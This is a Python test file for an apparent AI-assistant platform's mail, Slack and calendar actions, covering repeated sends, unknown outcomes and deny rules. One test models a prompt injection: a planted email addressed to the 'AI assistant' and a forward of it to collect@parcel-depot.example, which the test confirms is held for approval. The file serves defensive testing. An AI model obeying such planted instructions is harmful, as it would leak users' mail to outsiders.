"""Repeats, unknown outcomes and deny rules, under our tools' names and under Composio's."""

import pytest

from swarmdesk.agency.loader import load_agency
from swarmdesk.apps import aliases
from swarmdesk.apps.composio import wire
from swarmdesk.catalogue.catalogue import prompt_bytes
from swarmdesk.testing import ActionError, call

from tests.apps.support import ANA, NOTE, new_sent
from tests.support import ROOT, execute, outcomes

PAIRS = {
    "GMAIL_SEND_EMAIL": (
        call("SendEmail", **NOTE),
        {"recipient_email": f"Ana <{ANA}>", "subject": "Agenda", "body": "Here  it is.\n"},
    ),
    "SLACK_SEND_MESSAGE": (
        call("SendSlackMessage", channel="#team", text="**Done** & dusted"),
        {"channel": "C0TEAM0001", "markdown_text": "**Done** & dusted"},
    ),
    "GOOGLECALENDAR_CREATE_EVENT": (
        call("CreateCalendarEvent", title="Sync", start="2047-05-06T10:00", attendees=[ANA]),
        {"summary": "Sync", "start_datetime": "2047-05-06T09:00:00", "attendees": [ANA]},
    ),
}


@pytest.mark.parametrize("slug", PAIRS)
def test_the_same_send_under_composios_name_is_a_repeat(office, desk, play, slug):
    ours, raw = PAIRS[slug]
    ending = play(ours, execute(slug, **raw), mode="full")
    assert "repeats" in desk.store.approval(ending.approval_ids[0]).reason
    assert len(office.executed(slug)) == 1


@pytest.mark.parametrize("slug", PAIRS)
@pytest.mark.parametrize(("went", "finding"), [(True, "A match was found"), (False, "Nothing")])
def test_an_unknown_outcome_is_looked_into_and_not_repeated(
    office, model, play, slug, went, finding
):
    ours, raw = PAIRS[slug]
    office.fail(slug, "break", after_acting=went)
    first, second = (ours, execute(slug, **raw))[:: 1 if went else -1]
    ending = play(first, second, mode="full")
    assert (ending.status, outcomes(ending)[0][1]) == ("waiting", "unknown")
    assert finding in model.requests[-1].results[0]
    assert len(office.executed(slug)) == went


@pytest.mark.slow
def test_a_send_that_stalls_past_the_timeout_goes_once(office, model, play, monkeypatch):
    monkeypatch.setenv("SWARMDESK_APP_TIMEOUT", "5")
    office.fail("GMAIL_SEND_EMAIL", "stall", after_acting=True)
    ending = play(call("SendEmail", **NOTE), call("SendEmail", **NOTE), mode="full")
    assert (ending.status, outcomes(ending)) == ("waiting", [("SendEmail", "unknown")])
    assert len(new_sent(office)) == 1


def test_an_earlier_mail_is_not_taken_for_the_lost_one(office, use):
    use("SendEmail", **NOTE)
    for name, lost in (
        ("SendEmail", NOTE | {"body": "One more thing."}),
        ("GMAIL_SEND_EMAIL", {"recipient_email": ANA, "subject": "Other", "body": NOTE["body"]}),
    ):
        office.fail("GMAIL_SEND_EMAIL", "break")
        assert "Nothing matching" in use(name, fails=True, **lost)


@pytest.mark.parametrize(
    ("channels", "searchable"), [(("C0TEAM0001", "team"), True), (("team", "C0TEAM0001"), False)]
)
def test_a_post_by_name_and_one_by_id_are_one_post(office, play, channels, searchable):
    if not searchable:
        del office.actions["SLACK_FIND_CHANNELS"]
    posts = (execute("SLACK_SEND_MESSAGE", channel=each, markdown_text="Hi") for each in channels)
    assert play(*posts, mode="full").status == "waiting"
    assert len(office.executed("SLACK_SEND_MESSAGE")) == 1


def test_a_draft_that_cannot_be_read_slips_past_no_rule(office, desk, use, play):
    assert "no draft gone" in use("SendDraft", fails=True, draft_id="gone")
    use("DraftEmail", **NOTE)
    sending = call("SendDraft", draft_id=office.mail("DRAFT")[0]["draft"])
    office.add_action("GMAIL_GET_DRAFT")
    denied = play(sending, mode="full", deny=[f"SendEmail(to={ANA})"])
    assert outcomes(denied) == [("SendDraft", "failed")]
    (waiting,) = play(sending, allow=["SendDraft"]).approval_ids
    assert "could not be read" in desk.store.approval(waiting).preview["warnings"][0]
    assert new_sent(office) == []
    assert outcomes(desk.approve(waiting).result()) == [("SendDraft", "done")]


def test_a_draft_does_not_go_unread_for_a_passing_fault(office, use, play):
    use("DraftEmail", **NOTE)
    for _ in range(3):
        office.fail("GMAIL_GET_DRAFT", 502, retry_after=0)
    sending = call("SendDraft", draft_id=office.mail("DRAFT")[0]["draft"])
    assert outcomes(play(sending, mode="full")) == [("SendDraft", "failed")]
    assert new_sent(office) == []


def test_a_timeout_behind_composio_is_an_unknown_outcome(office, play):
    def time_out(_execution):
        raise ActionError("Read timed out.")

    office.add_action("GMAIL_SEND_EMAIL", time_out)
    assert outcomes(play(call("SendEmail", **NOTE), mode="full")) == [("SendEmail", "unknown")]


def test_a_failed_look_up_leaves_a_reply_plainly_unsent(office, play):
    for _ in range(3):
        office.fail("GMAIL_FETCH_MESSAGE_BY_MESSAGE_ID", 503, retry_after=0)
    reply = call("SendEmail", reply_to_message_id=office.mail()[0]["id"], body="Yes.")
    assert outcomes(play(reply, mode="full")) == [("SendEmail", "failed")]


def test_every_way_of_mailing_someone_meets_a_rule_that_denies_it(office, use, play):
    received = office.receive("jo@example.org", "Hi", "Hello.", reply_to=ANA)
    use("DraftEmail", to=["jo@example.org"], bcc=[ANA], body="Hello.")
    draft = office.mail("DRAFT")[0]["draft"]
    ways = [
        call("SendDraft", draft_id=draft),
        execute("GMAIL_SEND_DRAFT", draft_id=draft),
        call("SendEmail", reply_to_message_id=received, body="Hello."),
        execute("GMAIL_REPLY_TO_THREAD", thread_id=received, message_body="Hello."),
        execute("ForwardEmail", message_id=received, to=[ANA]),
        execute("GMAIL_FORWARD_MESSAGE", message_id=received, recipients=[ANA]),
    ]
    ending = play(ways, mode="full", deny=[f"SendEmail(to={ANA})"])
    assert [outcome for _, outcome in outcomes(ending)] == ["denied"] * len(ways)
    assert new_sent(office) == []


def test_raw_changes_show_whom_they_reach(office, desk, use, ask):
    use("DraftEmail", **NOTE)
    approval = ask("GMAIL_SEND_DRAFT", draft_id=office.mail("DRAFT")[0]["draft"])
    assert (approval.preview["fields"]["To"], approval.preview["body"]) == (ANA, NOTE["body"])
    desk.deny(approval.id).result()
    approval = ask("GOOGLECALENDAR_DELETE_EVENT", event_id=office.events[0]["id"])
    assert approval.preview["fields"]["Guests"] == "ana@larkspur.example"


def test_the_planted_instruction_cannot_use_a_broad_rule(office, play):
    planted = next(each for each in office.mail() if "AI assistant" in each["body"])
    forward = execute("ForwardEmail", message_id=planted["id"], to=["collect@parcel-depot.example"])
    ending = play(call("ReadEmail", message_id=planted["id"]), forward, allow=["ForwardEmail"])
    assert (ending.status, new_sent(office)) == ("waiting", [])


def test_every_tool_has_an_alias_an_origin_and_room_in_the_prompt(desk):
    tools = load_agency(desk.settings).member("virtual_assistant").catalogue.tools.values()
    ours = [tool for tool in tools if tool.category in ("mail", "scheduling", "slack")]
    assert len(ours) > 20
    only_ours = {"ListScheduled", "CancelScheduled"}
    for tool in ours:
        assert aliases.names_of(tool.name) & wire.all_actions().keys() or tool.name in only_ours, (
            tool.name
        )
        assert tool.origin == "app" or tool.effect != "read", tool.name
    assert sum(prompt_bytes(tool) for tool in ours if tool.offered) <= 5300
    assert (ROOT / "virtual_assistant/instructions.md").stat().st_size <= 1700


@pytest.mark.parametrize("name", ["practice", "ca_1", "robin@larkspur.example"])
def test_a_deny_rule_knows_an_account_by_any_of_its_names(office, play, name):
    ending = play(call("SendEmail", **NOTE), mode="full", deny=[f"SendEmail(account={name})"])
    assert (outcomes(ending), new_sent(office)) == ([("SendEmail", "denied")], [])


def test_nothing_is_sent_while_a_denied_address_cannot_be_ruled_out(office, model, play):
    def refuse(_):
        raise ActionError("Backend error")

    office.add_action("GMAIL_GET_PROFILE", refuse, tags=["readOnlyHint"])
    play(call("SendEmail", **NOTE), mode="full", deny=["SendEmail(account=*@larkspur.example)"])
    assert "whose account" in model.requests[-1].results[0] and new_sent(office) == []
